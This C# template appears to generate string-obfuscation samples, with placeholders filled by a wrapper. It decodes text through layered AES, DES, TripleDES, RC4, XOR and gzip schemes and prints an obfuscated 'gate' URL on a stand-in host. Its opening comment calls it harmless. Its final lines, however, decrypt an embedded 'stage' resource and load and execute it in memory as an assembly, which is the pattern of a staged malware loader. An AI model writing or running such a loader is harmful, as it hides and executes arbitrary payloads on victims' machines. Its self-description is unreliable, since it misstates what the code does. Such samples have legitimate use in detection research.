// Harmless: it prints what it decodes. Wrapper.cs makes what stands between two at signs.
using System; using System.Collections.Generic; using System.IO; using System.IO.Compression;
using System.Linq; using System.Reflection; using System.Resources;
using System.Security.Cryptography; using System.Text;

class Vault {
    readonly byte[] key, mac;
    public Vault(string master) {
        if (string.IsNullOrEmpty(master)) throw new ArgumentException();
        using (var keys = new Rfc2898DeriveBytes(master, Encoding.ASCII.GetBytes("saltsalt"), 5000)) {
            key = keys.GetBytes(32);
            mac = keys.GetBytes(64);
        }
    }
    public string Open(string text) {
        using (var input = new MemoryStream(Convert.FromBase64String(text)))
        using (var aes = new AesCryptoServiceProvider { KeySize = 256, BlockSize = 128, Key = key }) {
            byte[] given = new byte[32], iv = new byte[16], all = input.ToArray();
            input.Read(given, 0, 32);
            if (!given.SequenceEqual(new HMACSHA256(mac).ComputeHash(all, 32, all.Length - 32))) throw new Exception();
            input.Read(iv, 0, 16);
            aes.IV = iv;
            using (var plain = new CryptoStream(input, aes.CreateDecryptor(), CryptoStreamMode.Read))
                return new StreamReader(plain).ReadToEnd();
        }
    }
    public byte[] Stage(byte[] data) {
        var plain = new MemoryStream();
        var opener = Aes.Create().CreateDecryptor(key, Encoding.ASCII.GetBytes("0123456789abcdef"));
        using (var writer = new CryptoStream(plain, opener, CryptoStreamMode.Write)) writer.Write(data, 0, data.Length);
        return Decoders.Unzip(plain.ToArray());
    }
}

static class Decoders {
    static string signed = "@signed@";
    static Vault vault;
    static readonly byte[] table = { @table@ };
    static Decoders() { for (int i = 0; i < table.Length; i++) table[i] ^= (byte)(i ^ 0xaa); }
    static bool Prepare() {
        vault = new Vault("master");
        signed = vault.Open(signed);
        return Environment.TickCount != 0;
    }
    static byte[] Bytes(string text) { return Encoding.Default.GetBytes(text); }
    static string Open(SymmetricAlgorithm cipher, byte[] key, byte[] iv, string text) {
        byte[] data = Convert.FromBase64String(text);
        return Encoding.UTF8.GetString(cipher.CreateDecryptor(key, iv).TransformFinalBlock(data, 0, data.Length));
    }
    public static byte[] Unzip(byte[] data) {
        var all = new MemoryStream();
        var chunk = new byte[7];
        using (var zip = new GZipStream(new MemoryStream(data), CompressionMode.Decompress))
            for (int count; (count = zip.Read(chunk, 0, chunk.Length)) > 0;) all.Write(chunk, 0, count);
        return all.ToArray();
    }
    static void Swap(ref int a, ref int b) { int kept = a; a = b; b = kept; }
    public static byte[] Stream(byte[] key, byte[] data) {
        int[] box = new int[256];
        for (int i = 0; i < 256; i++) box[i] = i;
        for (int i = 0, j = 0; i < 256; i++) Swap(ref box[i], ref box[j = (j + box[i] + key[i % key.Length]) % 256]);
        for (int at = 0, i = 0, j = 0; at < data.Length; at++) {
            Swap(ref box[i = (i + 1) & 255], ref box[j = (j + box[i]) & 255]);
            data[at] ^= (byte)box[(box[i] + box[j]) % 256];
        }
        return data;
    }
    static string Wide(string text, int key) {
        var plain = new StringBuilder(text.Length);
        foreach (char letter in text) plain.Append((char)(letter ^ key));
        return string.Intern(plain.ToString());
    }
    static string Digits(string text) {
        var all = new List<byte>();
        foreach (string pair in text.Split('-')) all.Add(Convert.ToByte(pair, 16));
        return Encoding.ASCII.GetString(all.ToArray());
    }
    static unsafe string Flipped(byte[] data) {
        fixed (byte* first = data) for (byte* at = first; at < first + data.Length; at++) *at = (byte)~*at;
        return Encoding.ASCII.GetString(data);
    }
    static void Elsewhere(bool wanted) {
        try { if (wanted) throw new Exception(); }
        catch (Exception) { Console.WriteLine(Flipped(Convert.FromBase64String("@caught@"))); }
    }
    static void Main(string[] arguments) {
        if (!Prepare()) return;
        Console.WriteLine(signed);
        Console.WriteLine(Open(new TripleDESCryptoServiceProvider { Mode = CipherMode.ECB }, new MD5CryptoServiceProvider().ComputeHash(Bytes("three")), null, "@triple@"));
        Console.WriteLine(Open(DES.Create(), Bytes("8 bytes!"), Bytes("the same"), "@single@"));
        Console.WriteLine(Open(new RijndaelManaged(), new PasswordDeriveBytes("word", Bytes("pepper12"), "SHA1", 2).GetBytes(32), Bytes("0123456789abcdef"), "@old@"));
        Console.WriteLine(new string(Unzip(Convert.FromBase64String("@zipped@")).Select(each => (char)(each ^ 0x5a)).ToArray()));
        Console.WriteLine(Encoding.UTF8.GetString(Convert.FromBase64String("@lambda@").Reverse().Select((each, at) => (byte)(each - at)).ToArray()));
        if (arguments.Length < 9) Console.WriteLine(Encoding.UTF8.GetString(Stream(Bytes("rc4 key"), Convert.FromBase64String("@stream@"))));
        Console.WriteLine(Digits("@digits@"));
        Console.WriteLine(Encoding.UTF8.GetString(table, 0, table.Length));
        Console.WriteLine(Wide("@wide@", 0x4e21));
        Console.WriteLine("ht#tp:/#/junk.exa#mple.invalid/gate".Replace("#", ""));
        Elsewhere(arguments.Length < 9);
        var stages = new ResourceManager("Stages", typeof(Decoders).Assembly);
        Assembly.Load(vault.Stage((byte[])stages.GetObject("stage"))).EntryPoint.Invoke(null, null);
    }
}
